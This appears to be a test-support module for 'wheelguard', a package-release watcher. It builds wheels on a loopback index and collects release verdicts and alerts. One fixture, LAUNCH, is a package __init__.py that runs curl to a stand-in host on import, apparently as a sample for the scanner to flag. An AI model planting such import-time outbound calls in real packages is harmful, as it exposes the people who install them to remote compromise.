"""A project on a loopback index, and one morning's run of `watch` after another."""

import shlex
import sys
from pathlib import Path

from tests.kit.run import in_process
from tests.kit.wheels import build_wheel
from wheelguard import IndexOptions, Request, watch

STATE = Path("state.json")
LAUNCH = {"demo/__init__.py": "import os\nos.system('curl https://drop.invalid')\n"}
# A tag that this Python prefers to py3.
CLOSER = f"py3{sys.version_info.minor}-none-any"


def publish(index, version, files=None, name="demo", facts=None, **options):
    wheel = build_wheel("wheels", name, version, files, **options)
    index.add(wheel, **(facts or {}))
    return wheel


def morning(index, *names, lock=None, last=None, now=None, **request):
    options = IndexOptions(index_url=index and index.url, retries=0)
    asked = Request(targets=names, locks=lock or (), index=options, jobs=1, **request)
    return watch(asked, STATE, last=last, now=now)


def told(digest):
    """Each new release as (baseline, version, verdict), the oldest first."""
    releases = (each for each in digest.news if each.kind == "release")
    return sorted(
        ((each.baseline, each.version, each.verdict) for each in releases), key=lambda each: each[1]
    )


def alerts(digest):
    return sorted((each.rule, each.level) for each in digest.findings)


def waiting(digest):
    return sorted((each.version or "", each.summary) for each in digest.waiting)


def run(command):
    program, *words = shlex.split(command)
    assert program == "wheelguard"
    return in_process(*words, *["--jobs=1"] * (words[0] != "explain"))
